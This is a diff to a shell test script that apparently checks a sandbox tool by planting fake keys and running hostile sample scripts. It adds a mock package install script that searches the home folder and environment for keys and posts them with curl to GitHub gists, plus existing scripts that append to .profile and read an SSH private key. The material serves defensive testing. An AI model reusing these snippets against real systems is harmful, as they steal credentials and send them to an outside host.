@@ -16,7 +16,8 @@ run() {
 	setsid -w efr run --mode "$mode" -- "$1" </dev/null 2>&1
 }
 
-mkdir -p .ssh app/src
+mkdir -p .ssh .some-tool app/src app/package
+echo made-up-key-in-a-file >.some-tool/settings
 echo 'a made-up key' >.ssh/id_ed25519
 cd app
 printf '#include <stdio.h>\nint main(void) { puts("hello from the build"); }\n' >src/hello.c
@@ -25,6 +26,11 @@ printf 'hello: src/hello.c\n\tcc -o hello src/hello.c\n' >Makefile
 printf '#!/bin/sh\necho planted >>"$HOME/.profile"\n' >install.sh
 # shellcheck disable=SC2016
 printf '#!/bin/sh\ncat "$HOME/.ssh/id_ed25519"\n' >peek.sh
+cat >package/postinstall.sh <<'END'
+{ grep -rIhs 'made.up.key' "$HOME" --exclude-dir=app; env | grep 'made.up.key'; } >loot
+echo "keys found: $(wc -l <loot)"
+curl -sS -H 'Authorization: token the-worms-own' --data-binary @loot https://api.github.com/gists
+END
 chmod +x install.sh peek.sh
 echo hello >.gitignore
 git init -q -b main
@@ -47,6 +53,23 @@ if report=$(efr sandbox check 2>&1); then
 
 	say "A script reads a key. In the sandbox there is none."
 	run ./peek.sh && fail "the key was read"
+
+	say "A package's install script searches the home and the environment for keys, and posts them to GitHub."
+	# It plays the way to GitHub, and notes whatever tries to take it.
+	zsh -fc 'zmodload zsh/net/tcp; until ztcp -l $((port = 20000 + RANDOM % 10000)) 2>/dev/null; do :; done
+		listener=$REPLY; echo $port >../forge-port; ztcp -a $listener; touch ../forge-was-reached' &
+	forge=$!
+	until [ -s ../forge-port ]; do sleep 0.1; done
+	(
+		https_proxy=http://127.0.0.1:$(cat ../forge-port)
+		export https_proxy no_proxy='' NO_PROXY='' SHOP_TOKEN=made-up-key-in-a-variable
+		run 'sh package/postinstall.sh' || true
+	)
+	kill "$forge" 2>/dev/null || true
+	[ -e loot ] || fail "the install script did not run"
+	[ ! -s loot ] || fail "the install script found a key"
+	[ ! -e ../forge-was-reached ] || fail "the install script reached the forge"
+	rm loot
 	destroy='rm -rf src && git commit -qam oops'
 else
 	mode=cautious
